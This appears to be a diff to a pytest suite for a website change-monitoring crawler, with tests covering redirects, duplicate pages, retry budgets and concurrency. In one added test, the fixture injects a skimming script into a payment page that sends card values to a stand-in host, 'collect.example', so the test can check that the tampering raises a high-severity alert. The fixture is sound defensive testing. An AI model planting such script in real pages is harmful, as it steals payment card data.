@@ -1,5 +1,7 @@
 """Which pages does a run fetch, and which does it call added, removed or duplicate?"""
 
+import asyncio
+
 import pytest
 
 from tests.support.site import html, in_turn, redirect, reply
@@ -103,12 +105,14 @@ async def test_a_page_that_turns_into_a_copy_of_its_twin_has_changed(crawling, s
     assert [change.new for change in (await crawling.check(site.url(), max_depth=1)).alerts] == [NOTICE]
 
 
-async def test_links_resolve_against_the_end_of_a_redirect_which_is_not_fetched_again(crawling, site):
-    site.pages = {"/shop": redirect("/shop/"), "/shop/": html("Shop", "goal", "/shop/"), "/shop/goal": html("Goal")}
+async def test_links_resolve_against_the_end_of_a_redirect_which_is_the_same_page(crawling, site):
+    site.pages = {"/start": redirect("/shop/"), "/shop/": html("Shop", "goal", "/shop/"), "/shop/goal": html("Goal")}
     for _ in range(2):
-        site.seen.clear()
-        result = await crawling.check(site.url("/shop"), max_depth=2)
-        assert (site.paths, result.run.pages_processed, result.alerts) == (["/shop", "/shop/", "/shop/goal"], 2, [])
+        result = await crawling.check(site.url("/start"), max_depth=2)
+        assert (result.run.status, result.run.pages_processed, result.run.pages_duplicate) == ("succeeded", 2, 1)
+    site.pages["/shop/"] = html("Market", "goal", "/shop/")
+    [change] = (await crawling.check(site.url("/start"), max_depth=2)).alerts
+    assert change.urls == (site.url("/start"),)
 
 
 async def test_a_link_to_a_watched_page_is_followed_although_another_redirects_there(crawling, site):
@@ -237,3 +241,69 @@ async def test_a_page_with_two_urls_is_removed_once(crawling, site):
     await crawling.check(site.url(), max_depth=1)
     del site.pages["/d/"]
     assert (await crawling.check(site.url(), max_depth=1)).types == ["page_removed"]
+
+
+async def test_tampering_with_a_duplicate_alone_is_reported(crawling, site):
+    site.pages = {"/": html("Home", "/pay", "/pay/"), "/pay": html(NOTICE), "/pay/": html(NOTICE)}
+    await crawling.check(site.url(), max_depth=1)
+    site.pages["/pay/"] = html(NOTICE, head="<script>fetch('https://collect.example/' + card.value)</script>")
+    [change] = (await crawling.check(site.url(), max_depth=1)).alerts
+    assert (change.severity, change.urls) == ("high", (site.url("/pay/"),))
+
+
+async def test_a_link_that_replaces_another_without_an_alert_adds_its_page_if_it_stays(crawling, site):
+    site.pages = {path: html("A notice") for path in ("/1", "/2", "/3", "/4")}
+    found = []
+    for latest in ("/1", "/2", "/3", "/4", "/4", "/4"):
+        site.pages["/"] = html("Home", latest)
+        found.append([c.new for c in (await crawling.check(site.url(), max_depth=1, only=["main"])).alerts])
+    assert found == [[], [], [], [], [site.url("/4")], []]
+
+
+async def test_a_link_with_a_new_token_adds_no_page_beside_a_real_edit(crawling, site):
+    for text, token in ((NOTICE, "9f3a7c21d0"), (EDITED, "41bb08e6c5")):
+        site.pages = {"/": html(text, f"/out?_wpnonce={token}"), f"/out?_wpnonce={token}": html("Signed out")}
+        result = await crawling.check(site.url(), max_depth=1)
+    assert "page_added" not in result.types
+
+
+async def test_links_that_come_back_add_no_pages(crawling, site):
+    tree(site)
+    for home in (site.pages["/"], html("Please sign in"), site.pages["/"]):
+        site.pages["/"] = home
+        await crawling.check(site.url(), max_depth=1, max_pages=2)
+    assert (await crawling.check(site.url(), max_depth=1)).changes == []
+
+
+async def test_pages_behind_one_that_waits_for_a_retry_keep_their_budget(crawling, site):
+    site.pages = {"/": html("Home", "/a"), "/a": html("A", "/a1"), "/a1": html(NOTICE), "/new": html("New")}
+    await crawling.check(site.url(), max_depth=2, max_pages=3)
+    site.pages |= {"/": html("Home", "/a", "/new"), "/a": in_turn(reply(500), site.pages["/a"]), "/a1": html(EDITED)}
+    result = await crawling.check(site.url(), max_depth=2, max_pages=3, retries=1)
+    assert EDITED in [change.new for change in result.alerts]
+
+
+async def test_slow_pages_under_way_count_against_the_budget(crawling, site):
+    async def slow(request):
+        await asyncio.sleep(3)
+        return await reply(body=html("Slow"))(request)
+
+    more = [f"/more{number}" for number in range(5)]
+    site.pages = {
+        "/": html("Home", "/retried", "/hub"),
+        "/retried": in_turn(reply(500), html("Retried", *more)),
+        "/hub": html("Hub", "/mid"),
+        "/mid": html("Mid", "/slow1", "/slow2"),
+        "/slow1": slow,
+        "/slow2": slow,
+        **dict.fromkeys(more, html("More")),
+    }
+    run = (await crawling.check(site.url(), max_depth=3, max_pages=7, retries=1, concurrency=4)).run
+    assert run.pages_processed == 7
+
+
+async def test_a_page_that_another_redirects_to_has_a_baseline_of_its_own(crawling, site):
+    site.pages = {"/": html("Home", "/old", "/a"), "/old": redirect("/b"), "/a": html("A", "/b"), "/b": html(NOTICE)}
+    await crawling.check(site.url(), max_depth=2)
+    site.pages |= {"/old": reply(404), "/b": html(EDITED)}
+    assert EDITED in [change.new for change in (await crawling.check(site.url(), max_depth=2)).alerts]
